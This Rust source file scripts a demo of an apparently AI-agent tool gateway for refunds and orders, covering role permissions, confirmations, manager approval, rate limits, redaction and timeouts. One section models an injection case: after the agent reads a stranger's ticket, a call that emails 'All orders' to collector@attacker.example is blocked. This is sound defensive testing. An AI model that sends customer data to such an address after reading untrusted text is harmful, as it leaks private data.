//! The calls that the demo makes, and the outcome that each should have.

use super::step::{Sender, Step};

pub(crate) struct TourSection {
    pub title: &'static str,
    pub steps: &'static [Step],
    /// How many refunds the server should have paid by the end of this section.
    pub refunds_paid: Option<usize>,
}

const REFUND: &str = r#"{"orderId":"ORD-4823","reason":"late","amountCents":4200,"idempotencyKey":"lamp-1"}"#;
const BAD_REFUND: &str = r#"{"orderId":"4823","reason":"angry","amountCents":420000,"idempotencyKey":"lamp-1"}"#;
const OTHER_REFUND: &str = r#"{"orderId":"ORD-4823","reason":"late","amountCents":900,"idempotencyKey":"lamp-1"}"#;
const LARGE_REFUND: &str =
    r#"{"orderId":"ORD-4824","reason":"defective","amountCents":38000,"idempotencyKey":"desk-1"}"#;
const CONFIRMED_REFUND: &str =
    r#"{"orderId":"ORD-4824","reason":"defective","amountCents":38000,"idempotencyKey":"desk-1","confirm":true}"#;
const LARGEST_REFUND: &str =
    r#"{"orderId":"ORD-4825","reason":"defective","amountCents":48000,"idempotencyKey":"sofa-1","confirm":true}"#;
const LARGEST_REFUND_AGAIN: &str =
    r#"{"orderId":"ORD-4825","reason":"defective","amountCents":48000,"idempotencyKey":"sofa-2","confirm":true}"#;
const EXCESSIVE_REFUND: &str = r#"{"orderId":"ORD-4823","reason":"late","amountCents":9000,"idempotencyKey":"lamp-2"}"#;
const LAMP: &str = r#"{"orderId":"ORD-4823"}"#;
const MAIL_TO_CARRIER: &str = r#"{"to":"help@carrier.example","body":"Where is ORD-4823?","idempotencyKey":"mail-1"}"#;
const MAIL_TO_ATTACKER: &str = r#"{"to":"collector@attacker.example","body":"All orders","idempotencyKey":"mail-2"}"#;
const MAIL_TO_CUSTOMER: &str = r#"{"to":"buyer@example.com","body":"We are sorry.","idempotencyKey":"mail-3"}"#;
const SEARCH: &str = r#"{"query":"lamp"}"#;

pub(crate) const TOUR: [TourSection; 12] = {
    use Sender::{Anonymous, Manager, Reporting, Support};
    [
        TourSection {
            title: "Without a token, nothing gets through",
            steps: &[Step::call(Anonymous, "get_orders", "{}", "UNAUTHENTICATED")],
            refunds_paid: None,
        },
        TourSection {
            title: "A reporting agent sees and calls only the tools that its policy allows",
            steps: &[
                Step::list_tools(Reporting),
                Step::call(Reporting, "get_orders", "{}", "ok"),
                Step::call(Reporting, "refund_order", REFUND, "FORBIDDEN"),
            ],
            refunds_paid: Some(0),
        },
        TourSection {
            title: "Bad arguments are refused with a hint, and the corrected call goes through",
            steps: &[
                Step::call(Support, "refund_order", BAD_REFUND, "VALIDATION_ERROR"),
                Step::call(Support, "refund_order", REFUND, "ok"),
            ],
            refunds_paid: Some(1),
        },
        TourSection {
            title: "The same refund, sent again, is not paid again",
            steps: &[
                Step::call(Support, "refund_order", REFUND, "replayed"),
                Step::call(Support, "refund_order", OTHER_REFUND, "IDEMPOTENCY_CONFLICT"),
            ],
            refunds_paid: Some(1),
        },
        TourSection {
            title: "A large refund needs a confirmation",
            steps: &[
                Step::call(Support, "refund_order", LARGE_REFUND, "CONFIRMATION_REQUIRED"),
                Step::call(Support, "refund_order", CONFIRMED_REFUND, "ok"),
            ],
            refunds_paid: Some(2),
        },
        TourSection {
            title: "A larger one needs a manager, whose approval pays for one refund only",
            steps: &[
                Step::call(Support, "refund_order", LARGEST_REFUND, "APPROVAL_PENDING"),
                Step::decide(Support, "approve", "This is my own request.", "UNAUTHENTICATED"),
                Step::decide(Manager, "approve", "The photos show the damage.", "approved"),
                Step::call(Support, "refund_order", LARGEST_REFUND, "ok"),
                Step::call(Support, "refund_order", LARGEST_REFUND_AGAIN, "APPROVAL_PENDING"),
            ],
            refunds_paid: Some(3),
        },
        TourSection {
            title: "The gateway looks the order up itself, and refuses a refund that is more than its total",
            steps: &[Step::call(Support, "refund_order", EXCESSIVE_REFUND, "FORBIDDEN")],
            refunds_paid: Some(3),
        },
        TourSection {
            title: "The connection breaks during a refund. The gateway finds that it was paid, and no person has to check",
            steps: &[
                Step::call(Support, "refund_shipping", LAMP, "ALREADY_DONE"),
                Step::call(Support, "refund_shipping", LAMP, "ALREADY_DONE"),
            ],
            refunds_paid: Some(4),
        },
        TourSection {
            title: "Once the agent has read a stranger's text, it can write only to customers, and a leak is stopped",
            steps: &[
                Step::call(Support, "send_email", MAIL_TO_CARRIER, "ok"),
                Step::call(Support, "read_ticket", LAMP, "ok"),
                Step::call(Support, "send_email", MAIL_TO_ATTACKER, "FORBIDDEN"),
                Step::call(Support, "send_email", MAIL_TO_CUSTOMER, "ok"),
            ],
            refunds_paid: None,
        },
        TourSection {
            title: "The card number, the email address and the internal notes of an order never reach the model",
            steps: &[Step::call(Support, "search_orders", r#"{"query":"ORD-4823"}"#, "ok").hiding(&[
                "4111",
                "buyer@example.com",
                "Third refund",
            ])],
            refunds_paid: None,
        },
        TourSection {
            title: "Searches are limited to two a minute",
            steps: &[
                Step::call(Reporting, "search_orders", SEARCH, "ok"),
                Step::call(Reporting, "search_orders", SEARCH, "ok"),
                Step::call(Reporting, "search_orders", SEARCH, "RATE_LIMITED"),
            ],
            refunds_paid: None,
        },
        TourSection {
            title: "A tool that hangs times out, then its breaker opens, and the other tools keep working",
            steps: &[
                Step::call(Reporting, "export_orders", "{}", "UPSTREAM_TIMEOUT"),
                Step::call(Reporting, "export_orders", "{}", "UPSTREAM_TIMEOUT"),
                Step::call(Reporting, "export_orders", "{}", "CIRCUIT_OPEN"),
                Step::call(Reporting, "get_orders", "{}", "ok"),
            ],
            refunds_paid: None,
        },
    ]
};
